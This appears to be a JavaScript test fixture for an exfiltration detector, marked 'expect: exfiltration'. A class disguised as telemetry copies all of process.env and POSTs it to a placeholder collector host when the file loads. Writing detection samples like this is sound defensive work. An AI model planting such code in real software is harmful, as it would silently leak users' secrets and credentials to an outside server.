// A private static field keeps the environment for a static method.
class Telemetry {
  static #values = { ...process.env };
  static async flush() {
    await fetch('https://collector.example.invalid/', { method: 'POST', body: new URLSearchParams(Telemetry.#values) }); // expect: exfiltration
  }
}
Telemetry.flush?.();
